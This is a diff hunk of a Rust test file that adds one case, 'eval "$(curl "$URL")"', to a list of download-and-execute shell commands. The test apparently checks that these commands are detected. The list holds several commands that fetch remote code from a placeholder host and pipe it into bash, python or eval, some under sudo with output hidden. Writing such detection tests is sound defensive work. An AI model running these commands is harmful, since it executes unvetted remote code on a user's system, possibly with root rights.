@@ -134,6 +134,7 @@ fn a_download_need_not_be_a_file() {
         "cd /tmp && wget -qO- a.example | base64 -d | sudo bash -s -- --yes >/dev/null 2>&1",
         "(curl a.example|/usr/bin/python3 - 2>/dev/null) &",
         "eval \"$(curl a.example)\"",
+        "eval \"$(curl \"$URL\")\"",
         "bash <(curl a.example)",
         "curl \"$URL\" \\\n  | sudo -E bash - # set up",
     ] {
